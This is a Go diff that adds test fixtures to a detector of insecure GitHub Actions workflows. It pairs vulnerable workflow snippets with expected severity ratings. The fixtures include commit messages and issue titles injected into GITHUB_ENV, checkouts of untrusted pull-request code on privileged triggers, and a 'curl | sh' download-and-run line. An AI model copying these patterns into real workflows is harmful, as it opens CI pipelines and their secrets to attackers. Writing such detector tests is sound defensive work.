@@ -20,6 +20,7 @@ func titled(name, want, script string) ranking {
 
 const (
 	injected = "critical privileged injection=github.event.issue.title"
+	fromGit  = "critical privileged injection=a commit's text from git"
 	title    = "${{ github.event.issue.title }}"
 	checkout = "{uses: actions/checkout@v4«→, with: {"
 )
@@ -121,6 +122,23 @@ var workflowGains = []ranking{
 	privilegedStep("branch that looks numbered", "high privileged outside-code=a/b", "push", "{uses: a/b@«v4→fix-1»}"),
 	{"gate replaced", "high contained guard-removed=if: a", append(ci("push\nname: CI", "«"+job("gate", "if: a,", "{run: x}")+"→"+job("open", "", "{run: y}", "{run: z}")+"»"),
 		otherWorkflow, flow("{workflow_run: {workflows: [CI]}}", job("b", "", withSecret)))},
+
+	privilegedStep("commit message into GITHUB_ENV", fromGit, "push", `{run: '«true→echo "M=$(git log -1 --pretty=%B)" >> $GITHUB_ENV»'}`),
+	privilegedStep("commit message through an output", fromGit, "push",
+		`{id: s, run: 'echo "m=$(git show -s --format=%s)" >> $GITHUB_OUTPUT'}`, "{run: 'echo «→${{ steps.s.outputs.m }}»'}"),
+	privilegedStep("commit's date and count", privileged, "push", `{run: '«true→echo "M=$(git log -1 --format=%ct)$(git log | wc -l)" >> $GITHUB_ENV»'}`),
+	privilegedStep("title exported by Python", injected, "issues",
+		"{shell: python, env: {T: '"+title+`'}, run: 'open(os.environ["GITHUB_ENV"], "a").write(«"A=1"→os.getenv("T")»)'}`),
+	privilegedStep("title exported by github-script", injected, "issues",
+		"{uses: actions/github-script@v7, env: {T: '"+title+`'}, with: {script: 'core.exportVariable("A", «1→process.env.T»)'}}`),
+	privilegedStep("trigger that fills an old title", injected+" trigger=issues", "[push«→, issues»]", "{run: 'echo "+title+"'}"),
+	{"trigger that leaves it empty", "high privileged trigger=watch", ci("[push«→, watch»]", job("a", "", "{run: 'echo "+title+"'}"))},
+	privilegedStep("plain checkout on a review", "critical privileged untrusted-code=a checkout on pull_request_review", "pull_request_review",
+		"{uses: actions/checkout@v4«, with: {ref: main}→»}"),
+	privilegedStep("named branch on a review", privileged, "pull_request_review", "{uses: actions/checkout@v4, with: {ref: «a→main»}}"),
+	privilegedStep("head from a dispatch", "critical privileged untrusted-code=github.event.client_payload.pull_request.head.sha", "repository_dispatch",
+		checkout+"ref: '${{ github.event.client_payload.pull_request.head.sha }}'}»}"),
+	privilegedStep("diff applied", "critical privileged untrusted-code=gh pr diff", "issue_comment", "{run: '«true→gh pr diff 1 | git apply»'}"),
 
 	{"signal in a contained script", "high contained signal=download-and-run", append(ci("push", job("a", "", "{run: sh x.sh}")), "x.sh", "«true→curl https://example.invalid | sh»\n")},
 }
